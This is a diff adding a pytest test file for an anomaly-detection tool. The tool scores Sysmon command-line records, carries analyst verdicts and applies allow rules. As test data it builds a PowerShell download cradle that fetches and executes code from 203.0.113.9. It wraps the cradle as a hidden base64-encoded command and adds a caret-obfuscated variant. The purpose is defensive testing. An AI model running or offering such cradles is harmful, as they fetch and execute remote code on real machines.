@@ -1,0 +1,205 @@
+"""Commands, from Sysmon's records to scores, verdicts, allow rules and pages. The lines are only text."""
+
+import base64
+import csv
+import json
+import random
+
+import pytest
+
+from decades.store.maintenance import retention
+from decades.workflow import publishing
+from decades.workflow.training import first_model
+from tests.support import claims, pages
+from tests.support.site import Site, cli, connect_as
+
+DESKS, TRAINING = 12, 5
+SYSTEM32 = "C:\\Windows\\System32\\"
+USUAL = "powershell.exe -File C:\\Scripts\\inventory.ps1"
+SCRIPT = "powershell.exe -NoLogo -File D:\\Reports\\quarterly-export.ps1 -Region emea"
+CRADLE = "IEX (New-Object Net.WebClient).DownloadString('http://203.0.113.9/stage')"
+ATTACK = f"powershell.exe -nop -w hidden -enc {base64.b64encode(CRADLE.encode('utf-16-le')).decode()}"
+
+
+def start(line, desk=1, **fields):
+    program = line.split()[0].replace("^", "").lower()
+    record = {"Computer": f"ws{desk}", "User": f"CORP\\user{desk}", "Image": SYSTEM32 + program, "CommandLine": line}
+    return record | {"ParentImage": "C:\\Windows\\explorer.exe", "Hashes": f"SHA256={program.encode().hex()}"} | fields
+
+
+def everyday(number):
+    chance = random.Random(number)
+    for desk in range(DESKS):
+        temporary = "".join(chance.choices("ghijklmnopqrstuvwxyz", k=8))
+        yield start(USUAL, desk)
+        yield start("certutil.exe -verify C:\\Certs\\own.cer", desk)
+        yield start(f"csc.exe @C:\\Users\\user{desk}\\Temp\\{temporary}.cmdline /pid:{chance.randint(99, 9999)}", desk)
+
+
+def drop(site, number, *extra, with_lines=True):
+    lines = []
+    for minute, record in enumerate([*everyday(number), *extra]):
+        header = {"Channel": "Microsoft-Windows-Sysmon/Operational", "EventID": 1}
+        record = header | {"@timestamp": f"{site.day(number)}T{9 + minute // 60:02}:{minute % 60:02}:00Z"} | record
+        lines.append(json.dumps(record if with_lines else record | {"CommandLine": ""}) + "\n")
+    (site.inbox / f"sysmon-{number}.jsonl").write_text("".join(lines))
+
+
+def trained(site, **options):
+    for number in range(1, TRAINING + 1):
+        drop(site, number, **options)
+    site.ingest()
+    first_model.train(site.store, site.settings, site.day(1), site.day(TRAINING))
+    return site
+
+
+@pytest.fixture(scope="module")
+def template(tmp_path_factory, new_database, migrated):
+    return trained(Site(tmp_path_factory.mktemp("commands"), new_database(migrated))).database
+
+
+@pytest.fixture
+def site(home, new_database, template):
+    site = Site(home, new_database(template))
+    site.configure(review={"budget": 100})
+    return site
+
+
+def run(site, number, *extra, verdict=None):
+    """Run and learn a day. Return the score and the review row of user1's PowerShell, which gets the verdict."""
+    drop(site, number, *extra)
+    site.run(number)
+    row = row_of(site, number)
+    if verdict:
+        site.sql("UPDATE review SET verdict = %(verdict)s WHERE id = %(id)s", verdict=verdict, id=row.id)
+    site.finish(number)
+    return row
+
+
+def row_of(site, number, program="powershell.exe", host="ws1"):
+    statement = """
+        SELECT s.score, s.rank, carried, r.id, explanation, evidence, title, severity, number
+        FROM scores s JOIN tuples t USING (day, key) LEFT JOIN review r USING (day, key)
+        LEFT JOIN incidents i ON (i.day, number) = (r.day, incident)
+        WHERE s.day = %(day)s AND t.entities[1] = %(host)s AND t.entities[3] LIKE '%%' || %(program)s"""
+    [row] = site.sql(statement, day=site.day(number), host=host, program=program)
+    return row
+
+
+def test_a_new_command_of_an_everyday_program_is_told_and_only_analysts_read_it(site):
+    row = run(site, 6, *(start(f"{USUAL} {n}") for n in range(100, 105)), start(ATTACK))
+    assert (row.rank, row.severity) == (1, "high")
+    assert row.title == "user1@corp ran c:\\windows\\system32\\powershell.exe with an unusual command line on ws1"
+    assert row.explanation.startswith("At 09:41 it ran a command that no host had run in the 5 days before. To the")
+    assert "encoded text, a URL, an IP address" in row.explanation
+    assert site.value("SELECT count(*) FROM review WHERE evidence -> 'signals' ? 'command'") == 1
+    assert claims.check_all(site)["command"] == 2
+
+    for address in (f"/rows/{row.id}", f"/days/{site.day(6)}/incidents/{row.number}"):
+        assert "downloadstring(http://203.0.113.9/stage)" in pages.client(site, "ann").get(address).text
+        shown = pages.client(site, "viewer").get(address).text
+        assert row.explanation in shown and "downloadstring" not in shown.lower() and "-nop" not in shown
+    assert f'value="{ATTACK}"' in pages.client(site, "ann").get(f"/rows/{row.id}").text
+    assert "user1@corp" in cli("search", "downloadstring").output
+    assert b"downloadstring" not in bytes(site.value("SELECT data FROM models ORDER BY id DESC"))
+    _, reporter = connect_as(site, "decades_reporter")
+    with pytest.raises(Exception, match="permission denied"):
+        reporter.execute("TABLE row_commands")
+
+
+def test_a_malicious_command_does_not_condemn_its_interpreter(site):
+    run(site, 6, start(ATTACK), verdict="malicious")
+    assert not site.sql("TABLE learned_against_verdict")
+    assert run(site, 7).carried is None and site.value("SELECT count(*) FROM not_to_learn") == 1
+    assert run(site, 8, start(SCRIPT), verdict="benign").carried is None
+    disguised = start(ATTACK.replace("powershell.exe -nop", "PoWer^Shell.exe -N^oP"))
+    assert run(site, 9, disguised, verdict="benign").carried == "malicious"
+    assert run(site, 10, start(ATTACK)).carried == "benign"
+
+
+def test_a_verdict_keeps_to_its_command_on_an_unlisted_row_and_after_retention(site):
+    site.configure(review={"budget": 1})
+    drop(site, 6, start(SCRIPT), start(ATTACK, 2))
+    site.run(6)
+    statement = (
+        "SELECT add_to_review(day, key) FROM tuples WHERE day = %(day)s AND entities[1] = 'ws1' AND entities[3] ~ 'pow'"
+    )
+    site.sql("UPDATE review SET verdict = 'malicious' WHERE id = %(id)s", id=site.value(statement, day=site.day(6)))
+    site.finish(6)
+    with site.store.transaction() as db:
+        retention.drop_day(db, site.day(6))
+    assert run(site, 7).carried is None
+    assert run(site, 8, start(SCRIPT)).carried == "malicious"
+
+
+def test_a_new_program_is_condemned_as_a_whole(site):
+    drop(site, 6, start("implant.exe --beacon first"))
+    site.run(6)
+    site.sql("UPDATE review SET verdict = 'malicious' WHERE process LIKE '%%implant.exe'")
+    site.finish(6)
+    drop(site, 7, start("implant.exe --other words"))
+    site.run(7)
+    assert row_of(site, 7, "implant.exe").carried == "malicious"
+
+
+def test_a_benign_script_does_not_clear_its_interpreter(site):
+    assert run(site, 6, start(SCRIPT), verdict="benign").score > 5
+    assert run(site, 7, start(SCRIPT)).carried == "benign"
+    assert run(site, 8, start(SCRIPT), start(SCRIPT.replace("quarterly", "other"))).id
+    attacked = run(site, 9, start(SCRIPT), start(ATTACK))
+    assert attacked.rank == 1 and attacked.evidence["command"]["others"] == 0
+
+
+def test_an_allow_rule_takes_only_its_command_out_of_the_score(site):
+    drop(site, 6, start(SCRIPT), start(SCRIPT, 2), start(ATTACK, 2))
+    site.run(6)
+    assert row_of(site, 6).score > 5
+    rule = cli("review", "allow", "command_line=*quarterly-export.ps1*", "--reason", "reports", "--until", "2100-01-01")
+    assert rule.exit_code == 0, rule.output
+    site.step(publishing.publish, 6)
+    assert row_of(site, 6).score < 0 and row_of(site, 6, host="ws2").rank == 1
+
+
+def test_a_renamed_program_is_known_by_its_original_name_or_its_hash(site):
+    copy = "update.exe -verify C:\\Certs\\own.cer"
+    by_hash = start(copy, 2, Hashes=start("certutil.exe")["Hashes"])
+    drop(site, 6, start(copy, OriginalFileName="CertUtil.exe"), by_hash, start("other.exe -verify", 3))
+    site.run(6)
+    assert "The program is CertUtil.exe under another name." in row_of(site, 6, "update.exe").explanation
+    assert "knows the program's file under another name" in row_of(site, 6, "update.exe", "ws2").explanation
+    assert "another name" not in row_of(site, 6, "other.exe", "ws3").explanation
+    assert claims.check_all(site)["renamed"]
+
+
+def test_a_command_on_every_host_is_told_once_and_hides_no_other(site):
+    everywhere = (start(f"{SCRIPT} -Log ws{desk}-{'xyzw'[desk % 4] * 5}{desk:x}q.log", desk) for desk in range(DESKS))
+    row = run(site, 6, *everywhere, start(ATTACK))
+    titles = [title for [title] in site.sql("SELECT title FROM incidents WHERE severity <> 'low' ORDER BY number")]
+    assert titles == [row.title, "11 hosts ran the same new command of c:\\windows\\system32\\powershell.exe"]
+    assert claims.check_all(site)["shared_command"]
+
+
+def test_an_unmarked_attack_is_still_odd_on_its_second_day(site):
+    run(site, 6, start(ATTACK))
+    again = run(site, 7, start(ATTACK))
+    assert again.rank == 1 and "that had run on 1 of the 6 days before" in again.explanation
+
+
+def test_a_model_without_commands_learns_them_without_a_flood(home, new_database, migrated):
+    site = trained(Site(home, new_database(migrated)), with_lines=False)
+    for number in (6, 7, 8):
+        run(site, number)
+    assert not site.sql("SELECT FROM review WHERE evidence -> 'signals' ? 'command'")
+    row = run(site, 9, start(ATTACK))
+    assert row.rank == 1 and "no host had run in the 3 days before" in row.explanation
+
+
+def test_evaluate_scores_commands_too(site, tmp_path):
+    for number in range(1, 7):
+        drop(site, number, *([start(ATTACK)] if number == 6 else []))
+    result = cli("evaluate", site.inbox, "--train-days", 5, "--test-days", 1, "--scores", tmp_path / "scores.csv")
+    assert result.exit_code == 0, result.output
+    first = {
+        (row["user"], row["process"]) for row in csv.DictReader((tmp_path / "scores.csv").open()) if row["rank"] == "1"
+    }
+    assert first == {("user1@corp", "c:\\windows\\system32\\powershell.exe")}
